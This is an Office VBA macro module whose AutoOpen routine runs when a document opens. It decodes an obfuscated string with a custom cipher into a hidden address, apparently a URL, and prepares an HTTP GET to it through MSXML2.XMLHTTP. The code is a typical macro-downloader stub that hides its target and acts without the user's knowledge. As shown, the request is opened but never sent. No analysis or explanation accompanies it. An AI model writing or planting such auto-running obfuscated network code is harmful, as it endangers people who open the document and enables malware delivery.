Attribute VB_Name = "Module6"
Sub AutoOpen()
    Dim s$, o$, n&, v&
    s = "kcloloakbbimbnbnjlhcohadakfgjlhafngepfbnadohgekjjlgebnakepkjjlbnjllaoo"
    n = 1
again:
    If n > Len(s) Then GoTo done
    v = (Asc(Mid(s, n, 1)) - 97) * 16 + Asc(Mid(s, n + 1, 1)) - 97
    o = o & Chr(((v + 166) * 37) Mod 256)
    n = n + 2
    GoTo again
done:
    With CreateObject("MSXML2.XMLHTTP")
        .Open "GET", o, False
    End With
End Sub
